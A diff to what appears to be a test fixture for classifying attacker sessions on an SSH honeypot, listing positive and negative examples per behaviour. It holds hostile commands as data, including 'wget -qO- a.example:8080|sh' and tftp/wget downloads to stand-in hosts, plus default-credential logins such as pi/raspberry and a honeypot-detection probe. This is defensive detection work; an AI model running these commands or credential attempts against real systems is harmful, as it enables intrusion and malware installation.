@@ -25,7 +25,16 @@ export const EXAMPLES = {
     [login('sol'), login('solana')],
     [login('solr'), login('root', 'solana')],
   ],
-  'raspberry-pi-worm': [[login('pi', 'raspberry')], [[...login('pi', 'pi'), ...login('root', 'raspberry')]]],
+  'raspberry-pi-worm': [
+    [
+      login('pi', 'raspberryraspberry993311'),
+      [...version('SSH-2.0-OpenSSH_7.9p1 Raspbian-10'), ...login('pi', 'raspberry')],
+    ],
+    [
+      [...version('SSH-2.0-Go'), ...login('pi', 'raspberry')],
+      [...version('SSH-2.0-OpenSSH_7.9p1 Raspbian-10'), ...login('pi', 'pi'), ...login('root', 'raspberry')],
+    ],
+  ],
   '345gs5662d34': [[login('root', '3245gs5662d34'), login('345gs5662d34', '345gs5662d34')], [login('root', '345gs')]],
 
   'sends-http': [
@@ -41,8 +50,8 @@ export const EXAMPLES = {
   ],
   'offers-ssh-key': [[offer], [login('root', '')]],
   'tests-for-honeypot': [
-    [login('phil'), login('richard'), 'ls /home/phil', 'ps aux | grep cowrie'],
-    [login('philip'), 'ls /home/philip'],
+    [login('phil'), 'ls /home/richard', 'ls /home/phil', 'ps aux | grep cowrie'],
+    [login('philip'), login('richard'), 'ls /home/philip'],
   ],
   'asks-for-terminal': [[[['client.size', { width: 80, height: 24 }]]], [[['client.var', { name: 'TERM' }]]]],
   'forwards-traffic': [[forward(443)], ['ssh -L 80:a.example:80 b.example']],
@@ -96,9 +105,11 @@ export const EXAMPLES = {
       'cd /tmp; wget http://a.example/x',
       'tftp -g -r x 192.0.2.1',
       'curl a.example/x',
+      'curl a.example',
+      'ls; wget -qO- a.example:8080|sh',
       [['session.file_download.failed', { url: 'http://a.example/' }]],
     ],
-    ['tftp; wget; echo 192.0.2.1', '# curl https://a.example/install'],
+    ['tftp; wget; echo 192.0.2.1', '# curl https://a.example/install', 'curl -o a.out', 'echo curl a.example'],
   ],
   uploads: [
     [upload('a'), 'scp -t /tmp/a'],
